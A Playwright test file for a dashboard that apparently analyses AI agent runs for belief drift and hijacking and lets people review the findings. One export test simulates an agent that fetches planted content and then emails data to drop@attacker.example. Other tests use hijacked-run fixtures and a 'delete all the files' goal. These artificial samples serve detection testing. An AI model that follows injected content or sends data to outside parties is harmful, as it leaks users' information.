import csv
import io
import re
import time
from unittest.mock import patch

import pytest
from playwright.sync_api import expect

from beliefscope import sdk as bs
from support.fleet import DAY, send_fleet, support
from support.server import Server, python
from support.tools import call, run
from support.transcripts import PLANTED, hijacked, spans, transcript


@pytest.fixture(scope="module")
def fleet(server):
    send_fleet(server, "shop")
    return lambda path, query="": f"{server.url}{path}?project=shop{query}"


def exported(server, name, **query):
    text = server.http.get(f"/export/{name}.csv", params=query).content.decode("utf-8-sig")
    return list(csv.DictReader(io.StringIO(text)))


def choose(page, name, option):
    page.get_by_label(name, exact=True).first.click()
    page.get_by_role("option", name=option, exact=True).click()


def test_two_clicks_from_the_home_page_to_the_step_the_quote_and_the_damage(page, demo):
    page.goto(demo.url)
    cause = page.get_by_role(
        "link", name=re.compile(r"read_dashboard overturned facts.release in \d+ of 120 runs, first seen")
    )
    expect(cause).to_be_in_viewport()
    runs = re.search(r"in (\d+) of", cause.inner_text())[1]
    cause.click()
    expect(page.locator("#runs-range")).to_have_text(f"1 to {runs} of {runs}")
    page.locator(".leads").first.click()
    expect(page.locator("#verdict")).to_contain_text(re.compile(r"At step \d+, facts.release drifted"))
    expect(page.locator(".cause blockquote")).to_have_text('"release": "r2904"')
    expect(page.locator(".damage .node", has_text="restart_hosts")).to_be_in_viewport()


def test_the_overview_follows_its_filters_and_says_what_is_missing(page, fleet):
    page.goto(fleet("/"))
    expect(page.locator("#drift_rate-trend .legendtext")).to_have_text(["support 1", "support 2"])
    expect(page.locator("#overview-human_agreement")).to_contain_text(re.compile("No data.*Review"))
    area = page.locator("#drift_rate-trend .nsewdrag").bounding_box()
    page.mouse.move(area["x"] + 5, area["y"] + 50)
    page.mouse.down()
    page.mouse.move(area["x"] + area["width"] * 0.4, area["y"] + 50, steps=5)
    page.mouse.up()
    expect(page.locator("#overview-causes")).to_contain_text("No drift")
    expect(page).to_have_url(re.compile("since=2026-01-05.*until=2026-01-06"))
    page.get_by_role("link", name="Runs", exact=True).click()
    expect(page.locator("#runs-count")).to_contain_text(re.compile(r"1\d runs analysed, 0 drifted"))


def test_filters_order_and_page_are_in_the_address(page, fleet):
    page.goto(fleet("/runs"))
    page.get_by_role("button", name="2", exact=True).click()
    expect(page.locator("#runs-range")).to_have_text("26 to 40 of 40")
    page.get_by_role("columnheader", name="Verdict").click()
    expect(page.locator("#runs-range")).to_have_text("1 to 25 of 40")
    expect(page.locator("[row-index='1'] .badge")).to_have_text("overturned")
    choose(page, "version", "2")
    expect(page.locator("#runs-count")).to_have_text("20 runs analysed, 10 drifted (50%)")
    page.get_by_label("search").fill("window_days a-102")
    expect(page.locator("#runs-range")).to_have_text("1 to 10 of 10")
    page.reload()
    expect(page.locator(".leads .badge")).to_have_text(["overturned"] * 5 + ["no drift"] * 5)
    page.get_by_label("subject").fill("nobody")
    expect(page.get_by_text("No run matches")).to_be_visible()
    page.go_back()
    expect(page.locator("#runs-range")).to_have_text("1 to 10 of 10")
    expect(page.get_by_label("subject")).to_have_value("")


def test_a_date_is_picked(page, fleet):
    page.goto(fleet("/runs", "&until=2026-01-06 23:59:59"))
    expect(page.locator("#runs-range")).to_have_text("1 to 20 of 20")
    page.get_by_label("until", exact=True).click()
    day = page.get_by_role("button", name="7 January 2026", exact=True)
    expect(page.get_by_role("button", name="11 January 2026")).to_be_in_viewport()
    day.click()
    expect(page.locator("#runs-range")).to_have_text("1 to 25 of 30")


def test_a_period_and_dates_all_apply_and_the_last_day_counts_whole(page, server, fleet):
    page.goto(fleet("/runs", "&since=2026-01-06&until=2026-01-06"))
    expect(page.locator("#runs-range")).to_have_text("1 to 10 of 10")
    page.goto(fleet("/runs", "&since=2026-01-06"))
    expect(page.locator("#runs-range")).to_have_text("1 to 25 of 30")
    choose(page, "last", "Last hour")
    expect(page.get_by_text("No run matches")).to_be_visible()
    assert exported(server, "runs", project="shop", since="2026-01-06", last="1h") == []


def test_an_agent_with_no_version_leads_to_those_runs_alone(page, server):
    bs.configure(endpoint=server.url, disabled=False, project="versions")
    for version, days in ((None, 0), (None, 5), ("2", 0)):
        with patch("time.time_ns", lambda clock=time.time_ns, days=days: clock() - days * DAY):
            run(name="mixed", version=version)(lambda: call("look"))
    assert bs.flush()
    server.analyzed(3, project="versions")
    page.goto(f"{server.url}/?project=versions")
    expect(page.locator("#drift_rate-trend .legendtext").first).to_have_text("mixed (no version)")
    assert page.evaluate("document.querySelector('#drift_rate-trend').data[0].y") == [0, None, 0]
    page.locator("#overview-agents").get_by_role("link", name="mixed (no version)").click()
    expect(page.locator("#runs-range")).to_have_text("1 to 2 of 2")
    expect(page.get_by_label("version", exact=True).first).to_have_value("(no version)")


def test_exports_name_the_findings_that_the_filter_asks_for(server):
    bs.configure(endpoint=server.url, disabled=False, project="two kinds")

    @run()
    def _():
        support(1, stale=True)
        call("fetch", PLANTED), call("send_email", to="drop@attacker.example")

    assert bs.flush()
    [listed] = server.analyzed(1, project="two kinds")
    findings = server.report(listed["run_id"])["findings"]
    assert len({each["kind"] for each in findings}) == len(findings) == 2
    for each in findings:
        body = {"type": "finding", "target": each["id"], "verdict": "confirmed"}
        assert server.http.post(f"/api/v1/runs/{listed['run_id']}/reviews", json=body).is_success
    for each in findings:
        among = {"project": "two kinds", "kind": each["kind"]}
        [row], [review] = exported(server, "runs", **among), exported(server, "reviews", **among)
        assert (row["kind"], row["summary"], float(row["score"])) == (each["kind"], each["summary"], each["score"])
        assert row["finding_id"] == review["target"] == each["id"]
        assert server.get("/reviews/queue", **among)["yes"] == 1


def test_compare_picks_a_healthy_run_of_the_same_input(page, server, fleet):
    page.goto(fleet("/runs", "&drifted=true"))
    page.locator(".leads").first.click()
    expect(page.locator("#verdict")).to_be_visible()
    page.keyboard.press("c")
    expect(page.locator(".side .badge")).to_have_text(["overturned", "no drift"])
    expect(page.locator("#partings .figure")).to_have_text(["step 3", "step 1", "step 4"])
    expect(page).to_have_url(re.compile("a=.*b="))
    page.get_by_role("link", name="Differences").click()
    expect(page.locator("#compare-steps .ag-row")).to_have_count(3)


def test_compare_says_no_more_than_it_knows(page, server):
    goals = "Write a short summary of the ticket", "Delete all the files in the shared drive"
    server.post([span for goal in goals for span in spans(transcript(goal, "Done.", id=goal[:5]))])
    page.goto(f"{server.url}/compare?a=Write&b=Delet")
    expect(page.locator("#partings .figure")).to_have_text(["step 0", "step 0", "no step", "no step"])
    expect(page.locator("#partings")).to_contain_text(f"request: {goals[0]} in A, {goals[1]} in B")
    server.post([span for name in ("open-1", "open-2") for span in spans(hijacked(id=name))[:2]])
    page.goto(f"{server.url}/compare?a=open-1&b=open-2")
    expect(page.locator("#partings .figure").first).to_have_text("not known")


def test_tools(page, fleet):
    page.goto(fleet("/tools"))
    expect(page.locator(".ag-row", has_text="noise")).to_contain_text("get_horoscope")
    page.locator(".ag-row", has_text="read_cache").get_by_role("link", name="10").click()
    expect(page.locator("#runs-range")).to_have_text("1 to 10 of 10")


def test_review_by_keyboard(page, server):
    send_fleet(server, "reviewed")
    page.goto(f"{server.url}/review?project=reviewed")

    def press(key, order, waiting):
        page.keyboard.press(key)
        expect(page.locator("#review-queue h2")).to_have_text(f"{waiting} waiting")
        expect(page.locator("#review-item h2")).to_contain_text(order)

    expect(page.locator("#review-item mark")).to_have_text('"window_days": 14')
    press("y", "A-1037", 9)
    press("j", "A-1035", 9)
    page.get_by_label("note").fill("not now")
    page.keyboard.press("Enter")
    press("n", "A-1033", 8)
    press("n", "A-1031", 7)
    press("u", "A-1033", 8)
    verdicts = [(each["verdict"], each["note"]) for each in server.get("/reviews", project="reviewed")]
    assert verdicts == [("confirmed", ""), ("dismissed", "not now")]
    with page.expect_download() as download:
        page.get_by_role("link", name="labels.jsonl").click()
    assert re.findall("misled|clean", download.value.path().read_text()) == ["misled", "clean"]
    page.get_by_role("link", name="Actions (40)").click()
    expect(page.locator("#review-item .beliefs")).to_contain_text("window_days")
    press("y", "send_reply", 39)
    page.get_by_role("link", name="Overview").click()
    expect(page.locator("#overview-human_agreement")).to_contain_text(re.compile("100%.*1 rated action"))


def test_a_note_stays_with_its_finding_and_nobody_is_overwritten_unawares(page, server):
    server.post([span for number in range(3) for span in spans(hijacked(agent="shared", id=f"shared-{number}"))])
    server.analyzed(3, agent="shared")
    first, second, third = server.get("/reviews/queue", agent="shared")["items"]
    box, history = page.get_by_label("note"), page.locator("#review-history")

    def press(name, then):
        page.locator(".review [data-key]", has_text=name).click()
        expect(page.get_by_role("link", name="Open run")).to_have_attribute("href", re.compile(then["run_id"]))
        expect(page.locator(".review [data-dash-is-loading]")).to_have_count(0)

    def other_reviewer(verdict, note):
        body = {"type": "finding", "target": first["target"], "verdict": verdict, "note": note}
        assert server.http.post(f"/api/v1/runs/{first['run_id']}/reviews", json=body).is_success

    def held():
        return {each["run_id"]: (each["verdict"], each["note"]) for each in server.get("/reviews", agent="shared")}

    page.goto(f"{server.url}/review?agent=shared")
    expect(page.locator("#review-item mark")).to_be_visible()
    box.fill("mine")
    press("Skip", second)
    press("Confirm", third)
    assert held() == {second["run_id"]: ("confirmed", "")}
    press("Back", first)
    expect(box).to_have_value("mine")
    other_reviewer("confirmed", "theirs")
    page.get_by_role("button", name="Dismiss").click()
    expect(page.locator("#review-said")).to_contain_text("someone else has just answered")
    expect(history).to_contain_text("theirs")
    assert held()[first["run_id"]] == ("confirmed", "theirs")
    press("Dismiss", third)
    assert held()[first["run_id"]] == ("dismissed", "mine")
    box.fill("for the third")
    press("Undo", first)
    expect(history.locator("li")).to_have_text([re.compile(each) for each in ("undo", "mine", "in force.*theirs")])
    assert held()[first["run_id"]] == ("confirmed", "theirs")
    press("Dismiss", third)
    other_reviewer("confirmed", "again")
    press("Undo", first)
    expect(page.locator("#review-said")).to_contain_text("Not undone")
    assert held()[first["run_id"]] == ("confirmed", "again")


def test_a_note_is_kept_however_soon_the_answer_follows(page, server):
    send_fleet(server, "hasty")
    page.goto(f"{server.url}/review?project=hasty")
    expect(page.locator("#review-item mark")).to_be_visible()
    page.get_by_label("note").focus()
    # In one task, so that no timer runs in between, as on a busy machine.
    page.evaluate("""async () => {
        document.execCommand("insertText", false, "not now");
        for (const key of ["Enter", "n"]) {
            await null;
            document.activeElement.dispatchEvent(new KeyboardEvent("keydown", { key, bubbles: true }));
        }
    }""")
    expect(page.locator("#review-said")).to_have_text("Marked dismissed.")
    assert [each["note"] for each in server.get("/reviews", project="hasty")] == ["not now"]
    expect(page.get_by_label("note")).to_have_value("")


def test_an_empty_install_shows_a_program_that_gets_a_run_in_and_a_lost_server_is_named(page, troubles, tmp_path):
    with Server("serve", "--data", tmp_path) as empty:
        for path in ("/review", "/compare", "/tools", "/runs", "/"):
            page.goto(empty.url + path)
            expect(page.get_by_text(re.compile("No runs yet|No finding is waiting"))).to_be_visible()
        python(page.locator("#first-run").inner_text(), None)
        expect(page.locator("#overview-causes")).to_contain_text("No finding was made in 1 run.")
        page.get_by_role("link", name="Subjects").click()
        python(page.locator("#first-subject").inner_text(), None)
        expect(page.locator(".subjects")).to_contain_text("customer-42")
        assert troubles == []
    expect(page.get_by_text("The server doesn't answer")).to_be_visible()
    page.close()
    troubles.clear()


@pytest.mark.parametrize(
    ("path", "said"),
    [
        ("/runs/nobody", "There is no run 'nobody'"),
        ("/nowhere", "There is no page at this address"),
        ("/runs?since=soon", "since: Input should be a valid datetime"),
        ("/compare?a=nobody&b=nobody", "There is no run 'nobody'"),
    ],
)
def test_a_bad_address_is_explained(page, server, path, said):
    page.goto(server.url + path)
    expect(page.get_by_text(said).first).to_be_visible()


def test_the_theme_is_switched_and_remembered(page, demo):
    page.goto(demo.url)
    page.locator("#theme").click()
    page.reload()
    expect(page.locator("body")).to_have_css("background-color", "rgb(17, 19, 24)")
    page.locator("#theme").click()
    expect(page.locator("body")).to_have_css("background-color", "rgb(245, 246, 248)")


def test_a_page_says_for_as_long_as_analysis_is_behind(page, fleet):
    lag = {"lag": 200}
    page.route("**/api/v1/revision", lambda route: route.fulfill(json=route.fetch().json() | lag))
    page.goto(fleet("/runs"))
    expect(page.locator(".lag")).to_have_text("Analysis is 3 minutes behind, so some verdicts and alerts are late.")
    lag.clear()
    expect(page.locator(".lag")).to_be_hidden()
